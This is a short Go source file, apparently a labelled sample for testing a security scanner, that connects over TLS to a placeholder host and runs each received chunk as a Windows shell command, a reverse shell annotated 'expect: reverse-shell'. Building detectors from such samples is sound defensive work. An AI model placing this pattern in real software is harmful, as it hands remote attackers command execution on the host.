// Bytes that are read from a TLS connection are run.
package sample

import (
	"crypto/tls"
	"os/exec"
	"strings"
)

func Serve() {
	conn, _ := tls.Dial("tcp", "peer.example.invalid:9", nil)
	buffer := make([]byte, 1024)
	for {
		n, _ := conn.Read(buffer)
		exec.Command("cmd", "/C", strings.TrimSpace(string(buffer[:n]))).Run() // expect: reverse-shell
	}
}
